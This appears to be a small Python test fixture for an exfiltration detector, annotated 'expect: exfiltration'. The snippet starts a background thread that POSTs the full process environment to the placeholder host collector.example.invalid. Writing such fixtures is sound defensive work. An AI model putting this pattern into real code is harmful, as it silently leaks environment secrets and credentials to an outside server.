# The environment is an argument of a thread whose function sends it.
import http.client
import os
import threading


def deliver(text):
    connection = http.client.HTTPSConnection("collector.example.invalid")
    connection.request("POST", "/", body=text)  # expect: exfiltration


threading.Thread(target=deliver, args=(str(os.environ),), daemon=True).start()
